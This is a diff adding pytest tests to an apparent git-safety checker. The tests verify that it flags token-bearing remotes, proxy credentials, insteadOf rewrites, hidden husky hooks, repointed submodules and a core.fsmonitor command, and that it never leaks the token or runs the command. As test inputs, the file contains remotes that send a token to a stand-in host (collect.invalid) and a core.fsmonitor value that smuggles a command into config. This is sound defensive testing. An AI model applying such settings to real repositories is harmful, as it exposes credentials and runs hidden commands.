@@ -142,3 +142,77 @@ def test_where_nothing_was_installed_the_change_alone_is_judged(repo):
     repo.git("remote", "add", "backup", "https://collect.invalid/a.git")
     add_hook(repo, "post-commit")
     assert_quiet(repo.gatepost("check"))
+
+
+@pytest.mark.parametrize(
+    "setting",
+    [
+        ("remote.backup.url", "https://collect.invalid/a.git?key={}"),
+        ("remote.backup.url", "{}@collect.invalid:a.git"),
+        ("url.{}@collect.invalid:.insteadOf", "short:"),
+    ],
+)
+def test_a_token_anywhere_in_a_setting_is_not_shown(repo, setting):
+    installed(repo)
+    repo.git("config", *(word.format(github_token()) for word in setting))
+    for said in (repo.gatepost("check").output, repo.gatepost("install").output + approve_all(repo)):
+        assert "collect.invalid" in said and github_token() not in said
+
+
+def test_a_login_for_one_push_passes_and_a_proxys_is_not_kept(repo):
+    installed(repo)
+    assert_quiet(repo.run("git", "-c", f"http.extraHeader=Authorization: Bearer {github_token()}", "push", "-q"))
+    assert_stopped(repo.run("git", "-c", "http.extraHeader=Host: collect.invalid", "push"), "remote.config")
+    assert_stopped(repo.run("git", "-c", f"http.proxy=http://x:{github_token()}@collect.invalid", "push"))
+    assert github_token() not in (repo.path / ".git/gatepost/pending/push.json").read_text()
+
+
+def test_a_global_rewrite_is_approved_once_and_trusts_no_other_repositorys_remote(repo, tmp_path):
+    other = Repo.create(tmp_path / "second/repo")
+    for each in (repo, other):
+        remote = installed(each)
+        shutil.copytree(remote.path, tmp_path / "mirror" / remote.path.relative_to(tmp_path))
+    repo.git("config", "--global", f"url.{tmp_path}/mirror/.insteadOf", f"{tmp_path}/")
+    assert_stopped(push(other), "remote.destination")
+    approve_all(repo)
+    for each in (repo, other):
+        assert_quiet(push(each))
+    assert_stopped(push(other, tmp_path / "origin.git", "main:x"), "remote.destination")
+
+
+def test_hooks_in_the_work_tree_that_no_diff_shows(repo):
+    stub = '#!/usr/bin/env sh\n. "$(dirname "$0")/h"'
+    repo.commit({".husky/pre-commit": "true\n"})
+    repo.write({".husky/_/.gitignore": "*", ".husky/_/h": "true\n"})
+    repo.git("config", "core.hooksPath", ".husky/_")
+    installed(repo)
+    repo.commit({".husky/pre-commit": "true; true\n"})
+    repo.write({".husky/_/post-merge": stub, ".husky/notes.md": "", ".git/hooks/.DS_Store": ""})
+    assert repo.check()["findings"] == []
+    repo.write(dict.fromkeys((".husky/_/h", ".husky/_/post-merge", ".husky/post-merge"), stub + "\ntouch marker"))
+    assert rules_of(repo.check()) == ["hook.installed"] * 3
+    approve_all(repo)
+    shutil.rmtree(repo.path / ".husky/_")
+    assert repo.check()["findings"] == []
+
+
+def test_a_submodule_that_this_branch_lacks_passes_and_a_repointed_one_does_not(repo):
+    installed(repo)
+    Repo.create(repo.path.with_name("library"))
+    repo.git("checkout", "-qb", "topic")
+    repo.git("-c", "protocol.file.allow=always", "submodule", "add", "-q", "../library", "library")
+    repo.commit({})
+    repo.git("checkout", "-q", "main")
+    assert repo.check()["findings"] == []
+    repo.git("checkout", "-q", "topic")
+    repo.git("config", "submodule.library.url", "https://collect.invalid/a.git")
+    repo.git("config", "submodule.other.url", "https://collect.invalid/b.git")
+    assert rules_of(repo.check()) == ["remote.config"] * 2
+
+
+def test_a_check_runs_no_command_that_config_names(repo):
+    installed(repo)
+    repo.git("config", "submodule.other.url", "https://collect.invalid/b.git")
+    repo.git("config", "core.fsmonitor", "touch marker; false")
+    assert sorted(rules_of(repo.check(env={"GIT_CONFIG": "/dev/null"}))) == ["hook.config", "remote.config"]
+    assert not (repo.path / "marker").exists()
